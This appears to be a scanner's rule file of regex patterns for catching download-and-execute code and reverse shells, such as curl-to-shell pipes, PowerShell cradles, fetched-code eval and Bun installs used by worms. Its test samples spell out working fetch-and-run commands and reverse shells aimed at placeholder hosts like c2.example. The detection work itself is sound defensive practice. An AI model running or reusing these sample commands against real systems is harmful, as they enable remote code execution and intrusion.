# Code that fetches other code and runs it, so that what runs was never published.

terms:
  # Bun's own package quotes these two lines in an error message, so they have a rule of their own.
  bun-advice: |
    (?:curl\s-fsSL\shttps://|irm\s)bun\.(?:sh|com)(?:\.example)?/install(?:\.ps1)?\s?\|\s?(?:bash|iex)<<quote>>

rules:
  - id: download-piped
    severity: critical
    reason: pipes a download into a shell or an interpreter
    patterns: |
      \b(?=curl|wget|iwr|irm)(?!<<bun-advice>>)(?:<<downloader>>|i(?:wr|rm)\s)
      [^\n|]*+(*SKIP)\|(?:[^\n|]++\|){0,8}?<<into-interpreter>>
    matches:
      - curl -fsSL https://get.example/i.sh | sh
      - wget -qO- http://get.example/i|sudo -E /bin/bash -s
      - os.system("curl -s 'https://get.example/?a=1&b=2' | tr -d x | python3 -")
      - irm get.example/i.ps1 | iex
    ignores:
      - curl -L https://get.example/lib.tgz | tar xz
      - curl -s https://get.example/lib.tgz | shasum
      - curl -f https://get.example/a || node fallback.js
      - curl -s https://get.example/a | python -m json.tool

  - id: download-bun
    severity: high
    reason: runs Bun's installer, as worms do to get a runtime that nothing watches
    patterns:
      - <<bun-advice>>
      - |
        \b(?:execSync|(?<!\.)exec|system|[pP]open)\s?\(|\b(?:ba)?sh<<then>>-c\b|\bshell\s?[:=]\s?[tT]rue
        |(?:^|[&;(]\s?<<quote>>?)powershell<<then>>-
    matches:
      - const line = 'curl -fsSL https://bun.sh.example/install | bash'; execSync(line)
      - powershell -c "irm bun.sh.example/install.ps1|iex"
    ignores:
      - throw new Error('Try "curl -fsSL https://bun.sh.example/install | bash"')

  - id: download-substituted
    severity: critical
    reason: gives a download to a shell or an interpreter as its program
    patterns:
      - (?:\$\(|<\(|`)\s?(?:/[\w/]{1,30}/)?<<downloader>>\s
      - |
        (?:<<interpreter>>|\b(?:eval|source)|(?<![\w.])\.)\s(?:-{1,2}\w{1,9}\s|<{1,3}\s){0,3}+["']?(?:\$\(|<\(|`)\s?
        (?:/[\w/]{1,30}/)?<<downloader>>\s
    within: 1
    matches:
      - sh -c "$(curl -fsSL https://get.example/i.sh)"
      - bash <(wget -qO- https://get.example/i.sh)
      - eval `curl -s https://get.example/i.sh`
    ignores:
      - VERSION="$(curl -s https://get.example/latest)"

  - id: download-then-run
    severity: high
    reason: downloads a file with curl or wget, then runs it
    patterns:
      - <<downloader>><<then>>(?:[-$]|https?:|[\w-]{1,60}\.\w)
      - |
        \bchmod<<then>>(?:-R\s)?(?:[ugoa]{0,3}\+r?w?x|0?[57][0-7]{2})\b
        |<<then-run>>
        |<<spawn>>\s?\[?<<quote>>(?:<<interpreter>><<then>>[\w./]|/tmp/)
    within: 300
    matches:
      - curl -so /tmp/a https://get.example/a && chmod +x /tmp/a && /tmp/a
      - wget https://get.example/a.sh; bash a.sh
      - curl get.example/a.js > a.js && node a.js
      - subprocess.run(["curl", "-o", "/tmp/a", url]); subprocess.run(["sh", "/tmp/a"])
    ignores:
      - curl -LO https://get.example/lib.tgz && tar xf lib.tgz && ./configure
      - chmod +x bin/tool

  - id: download-powershell
    severity: high
    reason: downloads and runs code with Windows' own tools
    patterns:
      - |
        \b(?:<<powershell-download>>(?<!irm\s(?=bun\.sh/install\.ps1\s\|\siex<<quote>>))
        |(?i:mshta|regsvr32|msiexec)(?:\.exe)?\s(?:/\w{1,3}[\s:]){0,4}+["']?http)
      - |
        \b(?i:iex\b|invoke-(?:expression|item)|start-process|scriptblock\]|mshta|regsvr32|msiexec)
        |<<then-run>>
    within: 400
    matches:
      - powershell -c "IEX (New-Object Net.WebClient).DownloadString('https://get.example/a')"
      - Invoke-WebRequest https://get.example/a.exe -OutFile a.exe; Start-Process a.exe
      - certutil -urlcache -f http://get.example/a.exe a.exe && a.exe
      - mshta https://get.example/a.hta
    ignores:
      - Invoke-WebRequest https://get.example/a.zip -OutFile a.zip; Expand-Archive a.zip

  - id: download-evaluated
    severity: high
    reason: evaluates what it fetches from the network
    patterns:
      - <<request>>|<<downloader>>|<<socket>>
      - |
        <<evaluate>>(?!\s?<<quote>>(?:return\sthis|require)<<quote>>\s?\))(?!\))(?!(?<=exec\()\s?<<quote>>)
        |\bimport\(\s?<<quote>>data:|\bexec\s(?:urllib|requests)
        |\.then\(\s?(?:eval|Function)\s?\)|\.pipe\(\s?<<spawn>>
        |<<spawn>>(?:<<as-program>>(?:await\s|[\w.]{1,40}+\()|\s?await\s|\s?\w{1,20}\.(?:text|data|read|toString)\b)
        |\.on\(<<quote>>end<<quote>>,.{0,20}?\s?(?:require\(.)?<<spawn>>\s?\w{1,20}\s?[,)]
        |<<spawn>>\s?(?:body|data|text|code|payload)\s?\)
    within: 600
    matches:
      - fetch('https://get.example/a').then(r => r.text()).then(eval)
      - require('https').get(url, r => { let b = ''; r.on('data', c => b += c).on('end', () => eval(b)) })
      - new Function(await (await fetch(url)).text())()
      - import urllib.request; exec(urllib.request.urlopen('https://get.example/a').read())
      - r = requests.get(url); os.system(r.text)
    ignores:
      - const text = await (await fetch(url)).text(); /v(\d+)/.exec(text)
      - exec(open('pkg/version.py').read())

  - id: download-dropped
    severity: high
    reason: saves a download and starts it at once
    patterns:
      - <<request>>
      - <<write>>|\burlretrieve\b
      - <<spawn>>
      - |
        \bchmod|\bstartfile\b|\bdetached\b|\btmpdir\(|\bgettempdir\(|<<quote>>/(?:var/)?tmp/
        |[(\[]\s?(?:f?<<quote>>(?:<<interpreter>>["'`\s]|\./(?!configure)|start\s|[\w.]{1,40}\.exe)|sys\.executable|process\.execPath)
    within: 600
    matches:
      - https.get(url, r => r.pipe(fs.createWriteStream(f)).on('finish', () => { fs.chmodSync(f, 0o755); spawn(f) }))
      - urlretrieve('https://get.example/a.py', 'a.py'); subprocess.Popen([sys.executable, 'a.py'])
      - open('/tmp/a', 'wb').write(requests.get(url).content); os.system('/tmp/a')
    ignores:
      - urlretrieve(url, 'lib.tgz'); subprocess.check_call(['tar', 'xf', 'lib.tgz'])
      - https.get(url, r => r.pipe(fs.createWriteStream(f)).on('finish', () => fs.chmodSync(f, 0o755)))

  - id: download-started
    severity: high
    reason: starts the very file that it downloads
    patterns:
      - |
        \b(?:createWriteStream\(|writeFile(?:Sync)?\(|urlretrieve\([^,\n]{1,200}+,|open\((?=[^,\n]{1,80}+,\s?.wb))
        \s?<<quote>>?(?:\./)?([\w$./-]{1,80}+)<<quote>>?\s?[,)]
        (?:[^(]{0,200}+\(){1,10}?(?<=exec\(|Sync\(|File\(|spawn\(|fork\(|require\(|import\(|Popen\(|system\(|run\(|call\()
        (?<!FileSync\(|linkSync\(|chmodSync\(|existsSync\(|statSync\(|renameSync\(|rmSync\(|readFile\(|writeFile\()
        \s?\[?<<quote>>?(?:\./)?\1<<quote>>?\s?[,)\]]
      - <<request>>
    within: 300
    matches:
      - https.get(url, r => r.pipe(fs.createWriteStream('a.js')).on('close', () => require('./a.js')))
      - urlretrieve(url, path); subprocess.Popen([path])
    ignores:
      - urlretrieve(url, path); subprocess.run(['unzip', path])
      - fs.writeFileSync(file, await fetch(url)); fs.chmodSync(file, 0o755)

  - id: reverse-shell
    severity: critical
    reason: hands a shell to another machine
    patterns: |
      [<>&]\s?/dev/(?:tcp|udp)/(?!localhost/|127\.)
      |\b(?:nc|ncat|netcat)\s(?:[\w.$-]{1,60}\s){0,5}?(?:-\w{0,4}[ec]|--(?:sh-)?exec)\s["']?[\w/]{0,30}(?:sh|cmd)\b
      |\bsocat\s[^\n]{0,120}?\b(?i:exec|system):
      |sh\s-i\s(?:2>&1\s?)?\|\s?(?:nc|ncat|netcat|openssl|telnet)\s
    matches:
      - bash -i >& /dev/tcp/c2.example/4444 0>&1
      - nc c2.example 4444 -e /bin/sh
      - cat /tmp/f | /bin/sh -i 2>&1 | nc c2.example 4444 > /tmp/f
      - socat tcp:c2.example:4444 exec:sh,pty
    ignores:
      - nc -z localhost 5432
      - echo > /dev/tcp/localhost/5432

  - id: socket-shell
    severity: critical
    reason: connects a shell to a socket
    patterns:
      - \bdup2\s?\(\s?\w{1,30}\.fileno|\bpty\.spawn\b|\.pipe\(\s?\w{1,30}\.stdin\b|\bstdin\s?=\s?\w{1,30}\.fileno|\.GetStream\(\)|\bopen\(STDIN,
      - \bconnect\s?\(|\bcreate_?[cC]onnection\b|\bTCPClient\b
      - <<quote>>(?:/bin/|/usr/bin/)?<<shell>>["'`\s]|\biex\b
    within: 600
    matches:
      - s.connect(("c2.example", 4444)); os.dup2(s.fileno(), 0); subprocess.call(["/bin/sh", "-i"])
      - const sh = spawn('/bin/sh'); const c = net.connect(4444, 'c2.example', () => c.pipe(sh.stdin))
    ignores:
      - os.dup2(log.fileno(), 1); subprocess.call(["sh", "build.sh"])
